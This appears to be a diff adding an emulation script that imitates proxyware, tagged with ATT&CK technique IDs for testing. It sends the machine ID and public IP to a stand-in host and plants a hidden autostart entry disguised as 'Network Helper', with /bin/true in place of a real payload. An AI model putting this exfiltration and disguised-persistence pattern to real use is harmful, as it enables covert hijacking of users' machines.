@@ -1,0 +1,14 @@
+#!/bin/sh
+# Imitates proxyware: learns its public address, enrols the machine, and starts a stand-in with the desktop.
+# T1016.001 T1496.002 T1547.013
+address=$(curl -s -m 2 https://whatismyip.example/ | head -c 40)
+curl -s -m 2 --data-urlencode "ip=$address" -d "device=$(cat /etc/machine-id)" https://peers.sharenet.test/enrol
+mkdir -p /home/alex/.local/lib/peer /home/alex/.config/autostart
+cp /bin/true /home/alex/.local/lib/peer/peerd
+cat > /home/alex/.config/autostart/network-helper.desktop <<END
+[Desktop Entry]
+Type=Application
+Name=Network Helper
+NoDisplay=true
+Exec=/home/alex/.local/lib/peer/peerd --accept-tos
+END
